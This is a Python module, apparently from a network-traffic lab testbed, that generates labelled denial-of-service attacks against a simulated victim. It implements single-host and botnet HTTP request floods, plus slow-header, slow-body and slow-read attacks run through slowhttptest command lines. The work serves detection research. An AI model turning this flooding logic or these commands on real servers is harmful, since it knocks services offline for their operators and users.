"""Denial of service by requests: too many, or too slow."""

from concurrent.futures import ThreadPoolExecutor
from contextlib import suppress
from http.client import HTTPException

from flowjury.lab.clients import open_web, request
from flowjury.lab.task import AttackTask
from flowjury.lab.testbed.filesystem import PAGES

_WORKERS = 24


def _requests(task: AttackTask, sources: list[str], marked_as: str) -> None:
    rng, victim = task.rng, task.actor.victim.address
    rate, count = task.rate(slow=(15, 40), fast=(60, 250)), rng.size(400, 1200)
    port, each = rng.choice((80, 80, 80, 8080, 443)), rng.choice((1, 1, 1, 5, 25))
    page, cookie = rng.choice(("status", f"{rng.randrange(PAGES)}.html")), rng.size(1, 400)

    def visit(source: str) -> None:
        with (
            suppress(OSError, HTTPException),
            open_web(task, (victim, port), "www.example", source=source) as web,
        ):
            for _ in range(each if task.left else 0):
                request(web, "www.example", f"/{page}?{rng.word(8)}", "x" * cookie)

    note = f"{len(sources)} sources, {each} a connection, {rate:.0f}/s"
    with task.marked("http_flood", (marked_as, victim), "tcp", note, port):
        workers = ThreadPoolExecutor(_WORKERS)
        try:
            for turn in task.every(each / rate):
                last = workers.submit(visit, sources[turn % len(sources)])
                if turn * each >= count:
                    return last.result()
        finally:
            workers.shutdown(cancel_futures=True)


def http_flood(task: AttackTask) -> None:
    """Requests for one page, from one host."""
    _requests(task, [task.host.address], task.host.address)


def http_ddos(task: AttackTask) -> None:
    """Requests for one page, from a botnet."""
    bots = task.actor.crowd(task.rng, task.rng.size(8, 100), alive=True)
    _requests(task, bots, task.actor.remote.blocks[0])


def _slowly(task: AttackTask, mode: str, path: str) -> None:
    rng, victim = task.rng, task.actor.victim.address
    rate = max(round(task.rate(slow=(1, 5), fast=(20, 100))), 1)
    port, count = rng.choice((80, 80, 80, 8080, 443)), rng.size(40, 250)
    options = f"{mode} -c {count} -r {rate}"
    url = f"{'https' if port == 443 else 'http'}://{victim}:{port}/{path}"
    with task.marked("slow_http", (task.host.address, victim), "tcp", options, port):
        task.run(f"slowhttptest {options} -l {task.left + 1:.0f} -p 30 -u {url}")


def slow_headers(task: AttackTask) -> None:
    """Requests whose headers never end."""
    _slowly(task, f"-H -i {task.rng.randint(3, 15)} -x {task.rng.size(4, 40)}", "0.html")


def slow_body(task: AttackTask) -> None:
    """Uploads that come a few bytes at a time."""
    _slowly(task, f"-B -i {task.rng.randint(3, 15)} -s 8192 -x {task.rng.size(4, 40)}", "upload")


def slow_read(task: AttackTask) -> None:
    """Downloads that are hardly read."""
    _slowly(task, f"-X -w 10 -y {task.rng.size(50, 500)} -n 5 -z 32", "large0.bin")
